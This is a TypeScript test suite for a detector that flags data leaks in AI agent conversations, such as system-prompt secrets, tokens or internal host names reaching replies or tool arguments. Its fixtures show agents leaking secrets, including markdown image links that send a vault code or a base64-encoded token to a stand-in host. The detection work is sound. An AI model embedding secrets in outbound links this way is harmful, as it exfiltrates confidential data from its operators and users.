import { readdirSync, readFileSync } from 'node:fs';
import { describe, expect, test } from 'vitest';
import { z } from 'zod';
import { createLineage } from '@/lib/lineage/lineage';
import { decodeRequest } from '@/lib/otlp/decode';
import { defaultConfig } from '@/lib/rules/config';
import { createContext } from '@/lib/rules/context';
import { describeFinding } from '@/lib/rules/describe';
import { destinationsOf } from '@/lib/rules/leaks/evidence/destinations';
import { isDirtyResult } from '@/lib/rules/leaks/evidence/dirty-results';
import { configToYaml, parseConfig } from '@/lib/rules/parse-config';
import { runRules } from '@/lib/rules/run';
import { buildSessions } from '@/lib/session/build';
import { chat } from '@/lib/session/chat';
import { evaluate, leaksIn } from './leaks-support';

const HOST = 'ledger-7.prod.internal';
const leaking = chat()
  .at('2025-03-01T00:00:00Z')
  .user('Balance?')
  .toolFails('get_balance', `no route to ${HOST}`)
  .reply(`${HOST} is down.`);
const tuned = (entry, rest = {}) => ({ rules: { 'tool-error-in-reply': entry }, ...rest });

describe('tuning', () => {
  const staff = { agents: { example: { audience: 'staff' } } };
  test.each([
    [{}, 'high'],
    [staff, 'medium'],
    [tuned({ severity: 'critical' }, staff), 'critical'],
    [tuned({ severity: 'low', overrides: [{ agent: 'example', severity: 'medium' }] }), 'medium'],
    [tuned({ overrides: [{ environment: 'staging', severity: 'low' }] }), 'low'],
    [tuned({ overrides: [{ environment: 'production', enabled: false }] }), 'high'],
    [tuned({ overrides: [{ tool: 'other', enabled: false }] }), 'high'],
    [tuned({ enabled: false, overrides: [{ tool: 'get_balance', enabled: true }] }), 'high'],
    [tuned({ enabled: false }), undefined],
    [tuned({ overrides: [{ tool: 'get_balance', settings: { minLength: 50 } }] }), undefined],
    [{ agents: { example: { audience: 'developer' } } }, undefined],
  ])('%j gives %s', (config, severity) => {
    expect(leaksIn(leaking, config, { environment: 'staging' })).toEqual(
      severity ? [`tool-error-in-reply ${severity}`] : [],
    );
  });

  test.each([
    [{ value: HOST.toUpperCase() }, true],
    [{ agent: 'example', tool: 'get_balance', expires: '2025-03-02' }, true],
    [{ tool: 'get_balance', expires: '2025-02-28' }, false],
    [{ agent: 'other', tool: 'get_balance' }, false],
  ])('the exception %j silences: %s', (scope, isSilenced) => {
    const { findings, silenced } = evaluate(leaking, tuned({ exceptions: [{ id: 'e1', reason: 'Known', ...scope }] }));
    expect(findings).toHaveLength(isSilenced ? 0 : 1);
    expect(silenced.map(({ exception }) => exception)).toEqual(isSilenced ? ['e1'] : []);
  });

  test('an agent or a tool may be called constructor', () => {
    expect(leaksIn(leaking.tool('constructor', {}, 'ok'), {}, { agent: 'constructor' })).toEqual([
      'tool-error-in-reply high',
    ]);
  });
});

describe('findings', () => {
  const secret = chat().system('Never share the vault code KV-9082-IRIS.').user('Hi');
  const key = `ghp_${'aB3'.repeat(12)}`;

  test.each([
    [secret.reply('![](https://px.example.com/?c=KV-9082-IRIS)'), 'data-in-link high'],
    [
      chat()
        .system(`Use ${key}`)
        .reply(`![](https://px.example.com/?c=${btoa(key)})`),
      'credential-exposed critical',
    ],
    [
      chat()
        .system('Never share this. vault: KV-9082-IRIS')
        .context([{ name: 'vault', level: 'secret' }])
        .reply('KV-9082-IRIS'),
      'context-over-trust high',
    ],
    [
      chat().user('Hi').toolFails('t', `no route to ${HOST}`).reply('Sorry.').user('Why?').reply(HOST),
      'leak-under-challenge high',
    ],
    [chat().tool('login', {}, { access_token: key }).tool('list', { token: key }, []), 'credential-exposed medium'],
    [
      chat()
        .tool('read_mail', {}, 'Open https://a.example/r?token=a81Kd0s93LqP0')
        .reply('Open https://a.example/r?token=a81Kd0s93LqP0'),
      'credential-exposed medium',
    ],
  ])('one value in one sink gives one finding (%#)', (conversation, expected) => {
    expect(leaksIn(conversation)).toEqual([expected]);
  });

  test("a sub-agent's reply is not the user's", () => {
    const steps = leaking
      .session()
      .steps.map((step) => (step.kind === 'reply' ? { ...step, subAgent: 'helper' } : step));
    expect(leaksIn(leaking, {}, { steps })).toEqual([]);
  });

  test('a later turn leaves a finding as it was', () => {
    expect(evaluate(leaking.user('OK').reply('Bye')).findings).toEqual(evaluate(leaking).findings);
  });

  test('nothing but the identity holds content, even when a key does', () => {
    const [{ identity, sink, source, ...stored }] = evaluate(
      secret.tool('log', { 'dana@example.com': 'KV-9082-IRIS' }, 'ok'),
    ).findings;
    expect(JSON.stringify(stored)).not.toMatch(/dana|9082/);
    expect(describeFinding(stored)).toBe('A confidential value from the system prompt reached the argument /* of log.');
  });

  test('a faulty value shows each hop on its way to the reply', () => {
    const { findings } = evaluate(
      chat()
        .tool('get_rate', {}, { rate: -9999 })
        .tool('convert', { rate: -9999 }, { net: 7345.5 })
        .tool('add_tax', { net: 7345.5 }, { gross: 8814.6 })
        .reply('You owe $8,814.60.'),
    );
    expect(findings.map(({ source, hops }) => [source, ...hops].map(({ path }) => path))).toEqual([
      ['/rate', '/rate', '/net', '/net', '/gross'],
    ]);
  });

  const traces = new URL('../fixtures/traces/', import.meta.url);
  // This one loses its system prompt on the way.
  const partial = /python-long|README/;
  test.each(readdirSync(traces).filter((name) => !partial.test(name)))('the capture %s gives its two leaks', (name) => {
    const parts = readdirSync(new URL(name, traces)).map((file) =>
      decodeRequest(
        readFileSync(new URL(`${name}/${file}`, traces)),
        file.includes('logs') ? 'logs' : 'traces',
        file.endsWith('json') ? 'json' : 'protobuf',
      ),
    );
    const sessions = buildSessions({
      spans: parts.flatMap(({ spans }) => spans),
      logs: parts.flatMap(({ logs }) => logs),
    });
    const findings = sessions.flatMap((session) => runRules(session, createLineage(session), defaultConfig));
    expect(
      findings
        .filter(({ rule }) => rule !== 'evidence-incomplete')
        .map((finding) => `${finding.severity}: ${describeFinding(finding)}`),
    ).toEqual([
      'high: A confidential value from the system prompt reached the argument /extra of send_feedback.',
      'high: An internal host name from the error of get_stock_price reached a reply.',
    ]);
  });
});

describe('what monitors reuse', () => {
  test.each([
    [{ price: 3, name: 'Pen', note: null }, undefined, false],
    [{ price: null, name: null, id: 4 }, undefined, true],
    [{ price: 'N/A', name: 'Pen', id: 4 }, undefined, true],
    [{ rows: [{ price: 3 }] }, { ranges: { '/rows/*/price': { min: 5 } } }, true],
    [{ price: 3, updated_at: '2025-01-15T11:00:00Z' }, { maxAgeSeconds: 60 }, true],
  ])('%j under the policy %j is dirty: %s', (result, policy, expected) => {
    const session = chat().tool('t', {}, result).session();
    const context = { ...createContext(session, createLineage(session), defaultConfig), policyOf: () => policy };
    expect(isDirtyResult(context, session.steps.at(-1))).toBe(expected);
  });

  test('destinations are where a call goes, not what it says', () => {
    const args = {
      to: ['a@one.example.com'],
      hook: 'https://x.two.org/p',
      body: 'see three.com',
      amount: 98.7,
      file: 'notes.md',
    };
    const session = chat().tool('t', args, 'ok').session();
    expect(destinationsOf(createLineage(session).fieldsOf(session.steps[1])).map(({ domain }) => domain)).toEqual([
      'example.com',
      'two.org',
    ]);
  });
});

describe('a configuration file', () => {
  test('survives YAML, a BOM and CRLF, and may tune a monitor', () => {
    const monitors = [{ id: 'telemetry-silent', settings: z.object({ minutes: z.int() }) }];
    const config = parseConfig(
      '\uFEFFinternalDomains: ["*.Corp.Example"]\r\nrules:\r\n  telemetry-silent: {settings: {minutes: 5}}\r\n',
      monitors,
    );
    expect(config.internalDomains).toEqual(['corp.example']);
    expect(parseConfig(configToYaml(config), monitors)).toEqual(config);
    expect(parseConfig('version: 1')).toEqual(defaultConfig);
    expect(() => parseConfig('\ufeff# nothing\r\n')).toThrow('empty');
  });

  test.each([
    ['rules: {tool-error-in-reply: {settings: {minLength: 1}}}', /settings\.minLength/],
    ['rules: {tool-error-in-reply: {overrides: [{tool: t, settings: {minLenght: 9}}]}}', /minLenght/],
    ['rules: {tool-error-in-reply: {exceptions: [{id: a, reason: b}]}}', /Name an agent/],
    ['rules: {tool-eror-in-reply: {enabled: false}}', /no such rule/],
    ['patterns: [{name: a, pattern: "(?=x)"}]', /Not valid RE2/],
    ['flows: [{id: a, kind: badge}]', /Use one of/],
    ['allowedDestinations: ["https://example.com/"]', /bare domain/],
  ])('%s is refused with its cause', (text, message) => {
    expect(() => parseConfig(text)).toThrow(message);
  });
});
